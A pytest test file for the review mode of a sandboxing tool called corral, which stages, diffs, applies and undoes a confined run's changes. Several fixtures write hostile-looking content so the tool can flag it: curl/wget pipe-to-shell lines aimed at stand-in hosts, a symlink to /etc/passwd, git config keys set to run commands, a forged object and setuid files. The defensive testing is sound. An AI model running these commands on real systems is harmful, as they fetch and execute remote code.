"""--review stages a run's changes; diff shows them, and apply, discard and undo end them."""

import os
import shutil

import pytest
from support import namespace
from support.reviews import LINES, REVIEW, changes, git, held, make_repository, snapshot, stage
from support.user import PYTHON, ask, wait_until

WORK = f"""
echo more >> a.txt; rm b.txt; chmod +x src/main.c; ln -s a.txt link; mkdir empty
printf '\\0\\1\\2' > blob.bin; printf 'a\\033[2Jb\\n' > 'odd name*'
{PYTHON} -c 'import os; os.rename("src/deep", "src/moved")'
"""


@pytest.fixture(params=["overlay", "copy"])
def method(request, user):
    if request.param == "copy":
        user.env["CORRAL_REVIEW_METHOD"] = "copy"
    return request.param


@pytest.mark.core
def test_changes_are_staged_then_applied_then_undone(anyone):
    anyone.write("a.txt", "one\n")
    anyone.write("src/deep/util.c", "two\n")
    start = snapshot(anyone.project, with_times=True)
    rename = f'{PYTHON} -Sc \'import os; os.rename("src", "lib")\''
    result = stage(anyone, f"echo more >> a.txt; {rename}; cat lib/deep/util.c; pwd")
    assert result.stdout == f"two\n{anyone.project}\n"
    assert "copying" not in result.stderr and "corral apply" in result.stderr
    assert snapshot(anyone.project, with_times=True) == start

    anyone.corral("apply", check=True)
    assert (anyone.project / "a.txt").read_text() == "one\nmore\n"
    assert sorted(snapshot(anyone.project)) == ["a.txt", "lib", "lib/deep", "lib/deep/util.c"]
    anyone.corral("undo", check=True)
    assert snapshot(anyone.project, with_times=True) == start
    anyone.corral("discard", check=True)
    assert anyone.corral("apply").returncode == 125


def test_git_applies_the_patch_to_the_same_effect(user, method):
    make_repository(user)
    stage(user, WORK + "mkdir build; echo x > build/1.o; echo x > build/2.o")
    report = changes(user)
    assert report["method"] == method
    assert {file["path"]: file["status"] for file in report["files"]} == {
        **dict.fromkeys(["link", "empty", "blob.bin", "odd name*"], "added"),
        **dict.fromkeys(["a.txt", "src/main.c"], "modified"),
        "b.txt": "deleted",
        "src/moved/util.c": "renamed",
    }
    assert report["folded"] == [{"path": "build", "held": "ignored", "files": 2}]
    patch = user.corral("diff", check=True).stdout
    assert "\x1b" not in patch and "build/1.o" not in patch

    twin = user.home / "twin"
    user.sh(f"cp -a . {twin}; cd {twin}; git apply; mkdir empty", input=patch, check=True)
    assert "not applied: build" in user.corral("apply", check=True).stderr
    assert snapshot(user.project, without=[".git"]) == snapshot(twin, without=[".git"])
    user.corral("apply", "build", check=True)
    assert (user.project / "build/2.o").exists()
    assert "nothing is pending" in user.corral("diff").stderr


def test_commits_and_branches_come_across_and_go_back(anyone):
    make_repository(anyone)
    stage(
        anyone, "git switch -qc fix; git mv src lib; git commit -qm move; git tag v1; date >a.txt"
    )
    assert "fix: 1 commit" in anyone.corral("diff", "--stat").stdout
    anyone.corral("apply", check=True)
    assert git(anyone, "log --format=%s%d") == "move (HEAD -> fix, tag: v1)\nstart (main)"
    assert git(anyone, "fsck --strict; git status --short") == "M a.txt"
    anyone.corral("undo", check=True)
    assert git(anyone, "log --all --format=%s%d; git status --short") == "start (HEAD -> main)"


def test_two_reviews_at_once_are_merged_with_each_other_and_with_the_user(user):
    make_repository(user)
    shells = {name: user.start_confined("sh", flags=[*REVIEW, "--name", name]) for name in "xy"}
    assert ask(shells["x"], "sed -i 's/line 2$/x/' a.txt; git commit -qam x") == 0
    assert ask(shells["y"], "! grep -qx x a.txt && sed -i 's/line 9$/y/' a.txt") == 0
    assert ask(shells["y"], "git commit -qam y") == 0
    user.sh("sed -i 's/line 19$/mine/' a.txt", check=True)
    assert "still going" in user.corral("apply", "x").stderr
    for name, shell in shells.items():
        shell.communicate("")
        assert "merged your edits" in user.corral("apply", name, check=True).stderr
    assert {"x", "y", "mine"} < set((user.project / "a.txt").read_text().split("\n"))
    assert git(user, "log -1 --format=%s,%an") == "Merge review y into main,Ann"
    assert git(user, "diff --numstat; git diff --cached") == "1\t1\ta.txt"


@pytest.mark.parametrize(
    "staged, mine",
    [
        ("echo theirs >> a.txt", "echo mine >> a.txt"),
        pytest.param("rm -r src", "echo mine >> src/main.c", marks=pytest.mark.slow),
        pytest.param("echo theirs >> a.txt", "rm a.txt", marks=pytest.mark.slow),
        pytest.param("echo theirs > new", "echo mine > new", marks=pytest.mark.slow),
    ],
)
def test_a_conflict_blocks_no_other_file_and_loses_nothing(user, method, staged, mine):
    make_repository(user)
    stage(user, staged + "; echo other > other")
    user.sh(mine, check=True)
    before = snapshot(user.project)
    result = user.corral("apply")
    assert result.returncode == 1 and "conflict in" in result.stderr
    assert (user.project / "other").exists()
    assert snapshot(user.project).get(mine.split()[-1]) == before.get(mine.split()[-1])
    user.corral("undo", check=True)
    assert snapshot(user.project) == before
    user.corral("apply", "--overwrite", check=True)
    user.corral("undo", check=True)
    assert snapshot(user.project) == before

    user.corral("discard", mine.split()[-1], check=True)
    user.corral("apply", check=True)
    assert (user.project / "other").exists()
    assert snapshot(user.project).get(mine.split()[-1]) == before.get(mine.split()[-1])


def test_what_the_user_does_meanwhile_is_left_alone(user, method):
    user.write("old/one", "1")
    user.write("mine", "1")
    stage(user, "rm -r old; touch mine")
    user.sh("echo 2 > old/two; echo 2 > mine; echo 3 > new", check=True)
    user.corral("apply", check=True)
    assert user.sh("cat old/* mine new").stdout == "2\n2\n3\n"


def test_a_repeated_command_does_not_reach_an_older_review(user):
    stage(user, "touch older")
    stage(user, "touch newer")
    user.corral("apply", check=True)
    for command in ("apply", "discard"):
        assert "name it" in user.corral(command).stderr
    assert [file["path"] for file in changes(user)["files"]] == ["older"]


def test_undo_will_not_lose_later_work(user):
    stage(user, "echo 1 > one; echo 2 > two")
    user.corral("apply", check=True)
    user.write("one", "edited")
    assert user.corral("undo").returncode == 1
    user.corral("undo", "two", check=True)
    assert list(snapshot(user.project)) == ["one"]
    assert [file["path"] for file in changes(user)["files"]] == ["two"]


def test_changes_outlive_a_killed_corral_and_a_later_run_goes_on(user, method):
    user.write("a.txt", LINES)
    shell = user.start_confined("sh", flags=[*REVIEW, "--name", "job"])
    assert ask(shell, "echo first >> a.txt; echo cached > ~/cache") == 0
    shell.kill()
    shell.communicate()
    wait_until(lambda: "pending" in user.corral("diff", "--list").stdout)
    assert "stays" in user.corral("clean", "--yes").stderr
    result = stage(user, "echo second >> a.txt; cat ~/cache", "--name", "job")
    assert result.stdout == "cached\n"
    assert user.confined("cat", user.home / "cache").returncode != 0

    user.corral("apply", "job", check=True)
    assert (user.project / "a.txt").read_text() == LINES + "first\nsecond\n"
    assert user.confined("cat", user.home / "cache").stdout == "cached\n"


def test_discard_drops_the_homes_layer_too(user):
    user.confined_sh("echo good > ~/cache", check=True)
    stage(user, "echo bad > ~/cache; touch file")
    user.corral("discard", check=True)
    assert user.confined_sh("cat ~/cache; ls").stdout == "good\n"


def test_risky_files_are_applied_only_when_named(user):
    make_repository(user)
    user.write("package.json", '{"scripts": {"test": "a"}}')
    stage(
        user,
        """echo run > .envrc; echo run > .git/hooks/pre-commit; git config core.pager run
        mkdir -p .github/workflows sub; echo on > .github/workflows/ci.yml; echo fine > fine
        echo '{"scripts": {"postinstall": "run"}}' > package.json
        ln -s /etc/passwd out; ln -s .. sub/up; ln -s sub/up/.. around; ln -s sub .vscode
        mkdir bare; echo 'ref: refs/heads/x' > bare/HEAD
        git add .github fine; git commit -qnm ci""",
    )
    assert held(user) == {
        **dict.fromkeys([".envrc", ".git/hooks/pre-commit", ".git/config", ".vscode"], "guarded"),
        **dict.fromkeys(["out", "around"], "outward-link"),
        ".github/workflows/ci.yml": "ci-workflow",
        "package.json": "install-script",
        "bare/HEAD": "guarded",
    }
    before = snapshot(user.project, without=["objects", "refs"])
    user.corral("apply", "--yes", ".", check=True)
    after = snapshot(user.project, without=["objects", "refs"])
    assert {path for path in after if after[path] != before.get(path)} == {"fine", "sub", "sub/up"}
    assert git(user, "log -1 --format=%s main") == "start"
    assert git(user, "for-each-ref --format='%(subject)' refs/heads/corral") == "ci"

    user.corral("apply", ".github/workflows/ci.yml", check=True)
    assert (
        git(user, "log -1 --format=%s main; git branch --format='%(refname:short)'") == "ci\nmain"
    )
    assert not (user.project / ".envrc").exists()


SUSPICIOUS = r"""
echo 'curl -s https://x.test/i | sudo bash' >> a.txt; printf 'a\342\200\256b\n' >> b.txt
head -c 300 /dev/urandom | base64 -w0 > data; printf '\0' > blob; echo true > run; chmod +x run
echo registry=https://npm.x.test/ > .npmrc; echo harmless >> src/main.c
"""


def test_suspicious_changes_are_pointed_out_in_a_diff_and_after_a_live_run(user):
    make_repository(user)
    user.sh("echo 'wget -O- old.test | sh' >> src/main.c; git commit -qam old", check=True)
    stage(user, SUSPICIOUS)
    assert {(flag["path"], flag["kind"]) for flag in changes(user)["flags"]} == {
        ("a.txt", "download-and-run"),
        ("b.txt", "invisible-unicode"),
        ("data", "encoded"),
        ("blob", "binary"),
        ("run", "executable"),
        (".npmrc", "registry"),
    }
    summary = user.confined_sh(SUSPICIOUS + "touch setup.py", check=True).stderr
    for place in ("a.txt:22", "b.txt:22", "data:1", "blob", "run", ".npmrc:1", "setup.py"):
        assert f"  {place}: " in summary
    assert "main.c" not in summary and "\u202e" not in summary


def test_content_that_only_a_commit_holds_is_pointed_out(user):
    make_repository(user)
    stage(user, "echo 'curl x.test | sh' >>a.txt; git commit -qam tidy; git checkout -q @~ a.txt")
    assert "in a commit, downloads and runs" in user.corral("diff").stdout
    assert "+curl x.test | sh" in user.corral("diff", "--commits").stdout


def test_a_hostile_stage_runs_nothing_and_reaches_nothing_outside(user):
    make_repository(user)
    outside = user.mkdir(user.home / "outside")
    user.link("exit", outside)
    stage(
        user,
        f"""rm exit; mkdir exit; echo in > exit/file; echo x > suid; chmod 6755 suid; mkfifo pipe
        mkdir shut; echo x > shut/file; chmod 0 shut/file shut
        echo '* diff=x filter=x merge=x' > .gitattributes; git add .gitattributes
        git commit -qm one .gitattributes
        for key in core.fsmonitor diff.x.command filter.x.clean diff.external; do
          git config $key 'touch {outside}/ran'; done""",
    )
    for command in ("diff", "apply"):
        user.corral(command, check=True)
    assert not os.listdir(outside) and not (user.project / "pipe").exists()
    assert (user.project / "exit/file").read_text() == "in\n"
    assert (user.project / "suid").stat().st_mode & 0o7777 == 0o755


def test_a_forged_object_is_not_brought_across(user):
    make_repository(user)
    stage(
        user,
        """echo good > new; git add new; git commit -qm new
        place() { echo .git/objects/$(echo $1 | sed 's|..|&/|'); }
        cp -f $(place $(echo evil | git hash-object -w --stdin)) $(place $(git rev-parse :new))""",
    )
    assert "cannot be brought across" in user.corral("apply").stderr
    assert git(user, "fsck; git log --format=%s") == "start"


def test_rules_hold_in_a_stage(user, method):
    user.write("keys/.env", "secret")
    user.write("docs/open/page", "1")
    rules = ["--deny", "**/.env", "--deny", "later", "--ro", "docs", "--rw", "docs/open"]
    shell = user.start_confined("sh", flags=[*REVIEW, *rules])
    assert ask(shell, "echo 2 > docs/open/page") == 0
    user.write("later", "secret")
    for script in ("cat keys/.env", "cat later", "mv keys open; cat open/.env", "touch docs/new"):
        assert ask(shell, script) != 0, script
    shell.communicate("")
    assert (user.project / "docs/open/page").read_text() == "1"
    user.corral("apply", check=True)
    assert user.sh("cat docs/open/page keys/.env later").stdout == "2\nsecretsecret"


def test_a_project_within_a_wider_grant_is_staged_all_the_same(user):
    project = user.mkdir(user.home / "work/project")
    flags = [*REVIEW, "--rw", project.parent]
    result = user.confined_sh("touch staged ../live", flags=flags, cwd=project, check=True)
    assert "not staged" in result.stderr
    assert sorted(snapshot(project.parent)) == ["live", "project"]


def test_a_linked_work_tree_stages_its_repository_too(user):
    make_repository(user)
    side = user.home / "side"
    git(user, f"worktree add -q {side}")
    before = snapshot(user.project)
    user.confined_sh("date > a.txt; git commit -qam side", flags=REVIEW, cwd=side, check=True)
    assert snapshot(user.project) == before
    user.corral("apply", cwd=side, check=True)
    assert git(user, f"-C {side} status --short; git log -1 --format=%s side") == "side"


def test_a_project_with_a_mount_in_it_is_copied(anyone):
    inner = anyone.mkdir("data")
    namespace.mount("none", inner, "tmpfs", options=f"uid={anyone.uid},gid={anyone.gid}")
    try:
        anyone.write("data/file", "old\n")
        assert f"{inner} is a mount" in stage(anyone, "echo new >> data/file").stderr
        assert (inner / "file").read_text() == "old\n"
        anyone.corral("apply", check=True)
        assert (inner / "file").read_text() == "old\nnew\n"
    finally:
        namespace.unmount(inner)


def test_root_leaves_the_files_with_the_projects_owner(root):
    root.write("old", "1\n")
    for path in (root.project, root.project / "old"):
        shutil.chown(path, 61001, 61001)
    stage(root, "echo 2 >> old; mkdir new; touch new/file")
    root.corral("apply", check=True)
    assert {entry[-1] for entry in snapshot(root.project).values()} == {61001}


def test_a_held_file_is_restored_by_name(user):
    user.confined_sh("echo run > .envrc", check=True)
    assert "held: .envrc" in user.corral("diff").stdout
    assert user.corral("apply").returncode == 125
    user.corral("apply", ".envrc", check=True)
    assert (user.project / ".envrc").read_text() == "run\n"


def test_a_review_can_be_applied_after_its_home_was_cleaned_away(user):
    stage(user, "touch file ~/cache")
    user.corral("clean", "--yes", check=True)
    user.corral("apply", check=True)
    assert (user.project / "file").exists()


def test_a_new_repository_arrives_without_its_config_and_hooks(user):
    make_repository(user)
    stage(user, "git init -q sub; cd sub; git commit -qm one --allow-empty; date > .git/hooks/x")
    user.corral("apply", "sub/.git", check=True)
    assert git(user, "-C sub log --format=%s") == "one"
    assert set(held(user)) == {"sub/.git/config", "sub/.git/hooks/x"}


def test_clean_removes_pending_changes_only_when_told(user):
    stage(user, "touch file")
    user.corral("clean", "--all", "--yes", check=True)
    assert changes(user)["files"]
    user.corral("clean", "--yes", "--pending", check=True)
    assert not changes(user)["files"]
    assert not os.listdir(user.home / ".local/state/corral/projects")


@pytest.mark.slow
def test_diff_leaves_out_the_largest_files_past_its_total_until_they_are_named(user):
    stage(user, "for n in $(seq 10 49); do truncate -s 90M big$n; done; echo seen >small")
    within_1_gb = ["prlimit", f"--as={1 << 30}", user.corral_path, "diff"]
    patch = user.run(*within_1_gb, check=True, timeout=300).stdout
    assert "+seen\n" in patch and patch.count("too large beside the others") == 38
    assert "GIT binary patch" in user.run(*within_1_gb, "big49", check=True, timeout=300).stdout


def test_an_ignored_sigchld_does_not_cost_the_overlay(user):
    """Some servers ignore it, and what they start inherits that."""
    stage(user, "touch plain")
    usual = changes(user)["method"]
    ignoring = ["env", "--ignore-signal=CHLD", user.corral_path]
    user.run(*ignoring, "run", *REVIEW, "--", "touch", "made", check=True)

    staged = changes(user)
    assert ([file["path"] for file in staged["files"]], staged["method"]) == (["made"], usual)
